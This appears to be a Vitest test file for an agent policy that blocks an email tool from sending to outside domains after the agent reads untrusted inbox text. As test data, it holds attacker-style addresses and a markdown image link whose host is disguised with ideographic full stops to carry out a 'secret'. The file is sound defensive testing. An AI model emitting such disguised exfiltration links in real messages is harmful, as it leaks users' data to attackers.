import { definePolicy, session } from "forebear";
import { expect, test } from "vitest";
import { z } from "zod";
import { agent, call, desk } from "../grants/desk.js";

/** Whether `send` runs with these arguments, once the agent has read untrusted text. */
async function sends(args, rules, options = {}) {
  const d = desk();
  const policy = definePolicy({
    ownDomains: ["acme.example"],
    tools: { inbox: { effect: "read" }, send: { effect: "action", ...rules } },
    ...options,
  });
  const shape = {
    to: z.string().optional(),
    cc: z.array(z.object({ email: z.string() })).optional(),
    body: z.string().optional(),
  };
  const tools = [d.define("inbox"), d.define("send", shape)];
  await session({ policy }, () =>
    agent([call("inbox"), call("send", args), "done"], tools).invoke({ messages: "Help" }),
  );
  return d.effects.some((effect) => effect.startsWith("send"));
}

const to = { destination: "email" };

test("a destination inside a list is checked though its path lacks the wildcard", async () => {
  const rules = { linksAllowed: true, arguments: { to, "cc.email": { ...to, optional: true } } };
  const sendsCopy = (email) =>
    sends({ to: "ann@acme.example", cc: [{ email }] }, rules, { allowedDomains: [] });
  expect([await sendsCopy("bob@acme.example"), await sendsCopy("eve@evil.example")]).toEqual([true, false]);
});

test("a single destination is checked though its path has a wildcard", async () => {
  const rules = { linksAllowed: true, arguments: { "to[*]": { ...to, optional: true } } };
  expect(await sends({ to: "eve@evil.example" }, rules)).toBe(false);
});

test("a link whose host goes on after an ideographic full stop is not in the own domain", async () => {
  const sendsBody = (body) => sends({ to: "ann@acme.example", body }, { arguments: { to } });
  expect(await sendsBody("![](https://acme.example。evil。com/?d=secret)")).toBe(false);
  expect(await sendsBody("请看https://acme.example。谢谢。")).toBe(true);
});
